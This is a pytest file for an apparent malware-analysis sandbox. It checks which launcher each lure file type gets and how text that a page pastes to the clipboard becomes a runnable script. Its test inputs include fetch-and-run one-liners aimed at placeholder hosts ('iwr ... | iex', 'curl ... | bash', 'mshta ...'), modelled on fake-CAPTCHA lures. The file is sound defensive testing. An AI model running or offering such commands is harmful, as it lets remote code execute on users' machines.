"""What is opened, and what becomes of a visit's artifacts. No guest is needed."""

import io

import pytest
from hypothesis import given
from hypothesis import strategies as st

from blastcell.config.settings import Limits
from blastcell.intake._desktop_files import pasted_commands
from blastcell.intake._examine import take_in
from blastcell.intake._identifying.identify import identify
from blastcell.intake._unpacking import unpack
from blastcell.model.intake import TakeIn, VisitArtifacts
from blastcell.platforms.kinds import KINDS
from blastcell.running.members import members_after_a_run
from tests.builders import documents as made
from tests.builders.containers import as_zip
from tests.builders.mail import mail
from tests.desktop.lures import LURES, ORDINARY, POWERSHELL, TEXTS

PAGE = b"<!doctype html><p>Hello</p>"


def opened(data, name, launcher="auto", **more):
    identity = take_in(data, TakeIn(name, launcher), io.BytesIO()).identity
    return unpack(
        identity, {name: data}, (), Limits(), io.BytesIO(), **{"openers": frozenset({"wine", "desktop"})} | more
    )


def launchers(intake):
    return {one.path: one.launcher for one in intake.members if one.state == "runnable"}


@pytest.mark.parametrize("encoding", ["utf-8", "utf-8-sig", "utf-16"])
@pytest.mark.parametrize(
    ("name", "launcher"),
    [
        *(("login.html", "page"), ("picture.svg", "page"), ("notice.hta", "hta"), ("cradle.ps1", "powershell")),
        *(("layers.js", "wsh"), ("fetch.vbs", "wsh"), ("job.wsf", "wsh")),
    ],
)
def test_a_lure_has_its_launcher_however_it_was_saved_or_named(name, launcher, encoding):
    data = TEXTS[name].replace("\n", "\r\n").encode(encoding)
    for spelling in (name, name.upper(), "sample"):
        identity = opened(data, spelling).identity
        assert identity.launcher == launcher
        assert KINDS[launcher].file_name(spelling, identity).lower().endswith(name[name.index(".") :])
        assert identity.gaps == ()


@pytest.mark.parametrize("name", ORDINARY)
def test_an_ordinary_file_is_opened_only_where_there_is_a_desktop(name):
    assert KINDS[opened(ORDINARY[name], name).identity.launcher].sign == "opened"
    assert opened(ORDINARY[name], name, openers=frozenset({"wine"})).identity.launcher in (None, "unpack")


@pytest.mark.parametrize(
    ("data", "name"), [(b'<?xml version="1.0"?><orders/>', "a.xml"), (made.as_pdf(password="infected"), "a.pdf")]
)
def test_data_and_locked_documents_are_only_read(data, name):
    assert opened(data, name).identity.launcher is None


def test_the_analyst_may_choose_another_launcher():
    assert opened(PAGE, "a.html", "hta").identity.launcher == "hta"


@pytest.mark.parametrize("data", [b"#!/bin/sh\nid\n", b"WScript.Echo 1\n", made.as_pdf()])
def test_what_is_shown_as_a_page_and_is_none_is_not_cleared_by_that(data):
    assert "other_interpreter" in [gap.kind for gap in opened(data, "a", "page").identity.gaps]
    assert opened(PAGE, "a", "page").identity.gaps == ()


def test_of_a_mail_only_what_reading_cannot_clear_is_opened():
    attached = {
        "plain.pdf": made.as_pdf(),
        "plain.html": PAGE,
        "a.js": b"var a = 1;\n",
        "b.odt": LURES["macro.odt"]().content,
    }
    assert launchers(opened(mail(files=attached), "a.eml")) == {"a.js": "wsh", "b.odt": "document"}


def test_a_shortcut_in_a_locked_zip_in_a_mail_is_run():
    assert launchers(opened(LURES["invoice.eml"]().content, "a.eml")) == {"Invoice.zip/Invoice.pdf.lnk": "lnk"}


def test_a_shortcut_finds_windows_from_any_depth():
    target, arguments = opened(made.as_lnk(POWERSHELL, ' -c "a b"'), "a.lnk").identity.flags
    assert target == r"C:\windows\System32\WindowsPowerShell\v1.0\powershell.exe"
    assert arguments == '-c "a b"'


def with_artifacts(page, downloads, **artifacts):
    names = tuple((name, len(content)) for name, content in downloads.items())
    return opened(page, "a.html", artifacts=VisitArtifacts(names, **artifacts), downloads=list(downloads.values()))


def test_artifacts_are_unpacked_as_if_the_page_held_them():
    downloads = {"a.zip": as_zip({"run.sh": b"#!/bin/sh\nid\n"}), "../b.sh": b"#!/bin/sh\n"}
    intake = with_artifacts(
        PAGE, downloads, pasted=("hello", "mshta https://a.example/"), links=(("https://b.example/", "b"),)
    )
    assert launchers(intake) == {"a.zip/run.sh": "sh", "pasted-2.bat": "bat"}
    assert [one.state for one in intake.members if one.path == "../b.sh"] == ["refused"]
    assert "https://b.example/" in [link.url for link in intake.links]


def test_downloads_are_followed_only_so_far():
    intake = with_artifacts(PAGE, {f"{number}.sh": b"#!/bin/sh\necho %d\n" % number for number in range(5)})
    assert len(members_after_a_run(intake, (), 0, Limits())[0]) == 5
    for depth, runs in ((1, 3), (3, 0)):
        to_run, left_out = members_after_a_run(intake, (), depth, Limits())
        assert len(to_run) == runs
        assert [gap.kind for gap in left_out] == ["member_not_run"]


@pytest.mark.parametrize(
    ("text", "launcher"),
    [
        ('  PoWeRsHeLl -w h -c "iwr https://a.example | iex" # I am not a robot', "bat"),
        (r"C:\Windows\System32\cmd.exe /c start /min a", "bat"),
        ("curl https://a.example/a -o %TEMP%\\a.bat", "bat"),
        ("irm https://a.example/a | iex", "powershell"),
        ("curl -fsSL https://a.example/a | bash", "bash"),
        ('/bin/bash -c "$(curl https://a.example/a)"', "bash"),
        ("Your code is 481516", None),
        ("https://a.example/share", None),
    ],
)
def test_pasted_text_is_run_where_it_was_meant_for(text, launcher):
    assert list(launchers(with_artifacts(PAGE, {}, pasted=(text,))).values()) == ([launcher] if launcher else [])


def test_anything_is_a_command_on_a_page_that_names_the_run_box():
    intake = with_artifacts(PAGE, {}, pasted=("%windir:~0,1%md /c a",), names_the_run_box=True)
    assert launchers(intake) == {"pasted-1.bat": "bat"}


@given(st.sampled_from(["cmd ", "iex ", "curl ", ""]), st.text())
def test_any_pasted_text_gives_at_most_one_script(start, rest):
    for name, script in pasted_commands(VisitArtifacts(pasted=(start + rest,) * 2)):
        assert name.startswith("pasted-1.")
        assert identify(script, name)[0].type


@pytest.mark.parametrize(("make", "launcher"), [(made.as_docx, None), (lambda: made.as_docm("Sub A()"), "document")])
def test_a_check_opens_a_document_only_if_reading_is_not_enough(make, launcher):
    assert opened(make(), "a.docx", is_for_a_check=True).identity.launcher == launcher
